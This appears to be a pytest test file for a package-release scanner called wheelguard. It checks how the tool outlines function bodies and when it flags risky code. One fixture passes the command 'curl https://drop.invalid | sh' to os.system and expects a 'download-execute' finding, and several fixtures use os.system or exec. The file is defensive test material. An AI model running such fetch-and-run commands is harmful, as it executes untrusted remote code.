"""An outline, with its bodies parsed one by one, is the same as the whole tree."""

import ast
import inspect
import pydoc
import textwrap
import tokenize
import typing

import pytest

from tests.behaviour.releases import INIT, code, upgrade
from wheelguard.behaviour.outlines import outline_of, parse_definition, parse_in_part, parsed
from wheelguard.behaviour.parsing import SourceText

AWKWARD = '''
def a(x=(1, ")"), y=lambda: 0) -> "a:b":  # c
    """
def not_one():
    pass
"""
# a comment at the margin
    return x
class B:
\tasync def c(
\t\tself,
\t):
\t\tdef inner():
\t\t\treturn "#"
\tz = 1
def one_line(): return 1
'''


def outermost(node):
    for child in ast.iter_child_nodes(node):
        yield from [child] if isinstance(child, ast.FunctionDef | ast.AsyncFunctionDef) else outermost(child)


@pytest.mark.parametrize(
    "text", [AWKWARD, *map(inspect.getsource, (pydoc, textwrap, tokenize, typing))], ids=len
)
def test_each_function_is_the_same_from_the_outline(text):
    source = SourceText(text)
    whole, outline = source.parse(), outline_of(source).parse()
    assert len(list(ast.walk(outline))) < len(list(ast.walk(whole)))
    for full, hollow in zip(outermost(whole), outermost(outline), strict=True):
        alone = parse_definition(source, hollow.lineno, hollow.end_lineno)
        full.decorator_list = []
        assert ast.dump(alone, include_attributes=True) == ast.dump(full, include_attributes=True)


def test_a_body_that_runs_into_the_margin_has_no_outline():
    assert parsed(outline_of(SourceText("\ndef f():\n    x = (\n1)\n"))) is None


def functions_left_out(text):
    tree, _ = parse_in_part(SourceText(text), lambda *function: True)
    return [each.name for each in outermost(tree) if isinstance(each.body[0], ast.Pass)]


def test_any_file_can_be_parsed_in_part():
    assert functions_left_out(AWKWARD) == ["a", "c"]
    assert functions_left_out("\ndef f():\n    return f'{x[\"key\"]:>{width}} {{'\n") == ["f"]


@pytest.mark.parametrize(
    ("signature", "is_left_out"),
    [
        ("(self, a: dict[str, int] = None, *rest, b='word', c=-1.5, **more) -> list['A[b]']", True),
        ("(\n    a,  # why\n    b=True,\n)", True),
        ("(a=launch())", False),
        ("(a: launch())", False),
        ("(a) -> launch()", False),
        ("(a=launch)", False),
        ("(host='drop.invalid')", False),
        ("(verify=False)", False),
        ("(use_SSL=0)", False),
    ],
)
def test_a_signature_is_left_out_only_if_it_does_and_tells_nothing(signature, is_left_out):
    (function,) = outline_of(SourceText(f"\ndef f{signature}:\n    return 1\n")).parse().body
    assert (not function.args.args) == is_left_out
    assert function.end_lineno == 3 + signature.count("\n")


@pytest.mark.parametrize("start", ["[lambda", "a[1", "a[']', 1", "a['\\\n]', 1"])
def test_a_colon_in_an_annotation_does_not_make_the_rest_a_body(start):
    assert functions_left_out(f"\ndef f() -> {start}:\n    launch()]:\n    return 1\n") == []


def test_a_signature_that_was_left_out_is_read_at_the_first_call(tmp_path):
    old = {"demo/tool.py": "import os\ndef run(label, *, command='id'):\n    os.system(command)\n"}
    call = "from .tool import run\nrun('a', command='curl https://drop.invalid | sh')\n"
    assert ("download-execute", "error") in code(upgrade(tmp_path, old, old | {INIT: call}))


@pytest.mark.parametrize(
    "body",
    [
        "x = 1\n    \flaunch()",
        "x = 1 + \\\nlaunch()",
        "x = (\nlaunch())",
        "x = 1\n\f    launch()",
        'x = f"""{a[\'#\']}"""',
    ],
)
def test_a_body_that_the_pattern_may_misread_is_parsed(body):
    assert functions_left_out(f"\ndef f():\n    {body}\n") == []


def test_only_what_the_baseline_has_is_left_out(tmp_path):
    kept = "\ndef kept():\n    __import__('os').system('true')\n"
    assert code(upgrade(tmp_path / "1", {INIT: kept}, {INIT: kept + "x = 1\n"})) == set()
    called = upgrade(tmp_path / "2", {INIT: kept}, {INIT: kept + "kept()\n"})
    assert code(called) == {("process-at-import", "error")}
    broken = upgrade(tmp_path / "3", {INIT: kept}, {INIT: kept + "    print 'a'\n"})
    assert code(broken) == {("unparsable", "error")}


def test_an_unchanged_body_that_does_not_parse_is_news_only_to_its_callers(tmp_path):
    old = {"demo/legacy.py": "from . import tool\ndef f():\n    print tool\n", INIT: "tool = 'ls'\n"}
    gained = old | {INIT: "tool = 'helper'\n"}
    assert code(upgrade(tmp_path / "1", old, gained)) == set()
    called = gained | {"demo/new.py": "from .legacy import f\ndef g():\n    f()\n"}
    assert code(upgrade(tmp_path / "2", old, called)) == {("unparsable", "error")}
    armed = old | {INIT: "tool = exec\n"}
    assert code(upgrade(tmp_path / "3", old, armed)) == {("unparsable", "error")}
